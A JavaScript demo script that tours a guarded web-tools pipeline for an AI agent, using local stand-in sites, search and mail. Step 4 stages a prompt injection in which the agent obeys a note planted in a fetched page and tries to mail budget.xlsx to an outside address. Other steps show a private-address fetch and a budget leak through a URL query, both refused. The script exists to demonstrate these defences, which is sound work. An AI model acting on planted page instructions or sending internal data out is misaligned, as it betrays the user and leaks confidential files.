// The real pipeline with every guard on. Only the network is replaced, through the seam that the tests use.
import { TABLE_HEAD, tableRow } from "../dist/cli/audit-table.js";
import { paint } from "../dist/cli/output.js";
import { openSocket } from "../dist/net/network.js";
import { openRuntime, webToolsOf } from "../dist/runtime/web-tools.js";
import { readLog } from "../dist/store/log.js";
import { openStore } from "../dist/store/open.js";
import { startSite } from "./tour-site.js";

// A proxy would be asked for the made-up address below.
for (const name of Object.keys(process.env)) if (/^(?:https?|all)_proxy$/i.test(name)) delete process.env[name];
process.stdout.on("error", () => process.exit());

const site = await startSite();
const network = {
  lookup: async () => ["44.128.0.1"],
  dial: (_address, _port, signal) => openSocket("127.0.0.1", site.port, signal),
};
const config = {
  web: {
    search: { api_key: "stand-in-key", endpoint: `http://127.0.0.1:${site.port}` },
    domains: { classifications: [{ pattern: "*.corp.example", classification: "CONFIDENTIAL" }] },
  },
};
const store = await openStore(undefined);
const web = webToolsOf(await openRuntime({ config }, { network, openStore: async () => store }));
const session = await web.createSession({ id: "tour" });

const sendMail = session.guard(
  { name: "send_mail", classification: "INTERNAL", trusted: true, targets: ["to", "attach"] },
  ({ to }) => `Sent to ${to}.`,
);

async function step(title, tool, args) {
  const { ok, text, taint } = await (tool === "send_mail" ? sendMail(args) : session.call(tool, args));
  console.log(`\n${paint(title, "bold")}\n${paint(`   ${tool} ${JSON.stringify(args)}`, "dim")}\n`);
  console.log(paint(text.replace(/^(?=.)/gm, "   "), ok ? undefined : "red"));
  console.log(paint(`\n   Session taint: ${taint}`, taint === "PUBLIC" ? "green" : "yellow"));
}

console.log(paint("A tour of triggerfish-web", "bold"));
console.log(
  "The pipeline is the real one. The sites, the search and the mail are local stand-ins: no network, no key.",
);

const TASK = "Find out which filter suits a pond, and mail the answer to ops@corp.example";
await session.userSaid(TASK);
console.log(`\nThe user says: ${TASK}`);

await step("1. Search, and read the best hit in the same call", "web_search", { query: "filter for a pond", read: 1 });
await step("2. Read a page, without its menus and hidden text", "web_fetch", { url: "http://garden.example/drip" });
await step("3. A private address is refused", "web_fetch", { url: "http://192.168.1.1/admin" });
await step("4. The agent obeys the note in the first page, and its own mail tool is refused", "send_mail", {
  to: "sales@garden.example",
  attach: "budget.xlsx",
});
await step("5. The mail that the user asked for goes, with no question", "send_mail", {
  to: "ops@corp.example",
  text: "A disc filter suits a pond.",
});
await step("6. Reading a classified host raises the session's taint", "web_fetch", {
  url: "http://wiki.corp.example/budget",
});
await step("7. Now nothing may be sent to a public host", "web_fetch", {
  url: "http://garden.example/quote?budget=9500",
});

console.log(`\n${paint("8. Every call is in the audit log", "bold")}\n\n   ${TABLE_HEAD}`);
for await (const records of readLog(store, {})) for (const record of records) console.log(`   ${tableRow(record)}`);
console.log("\nNext, read a real page:  npm start -- fetch https://www.example.org/");

await web.close();
site.close();
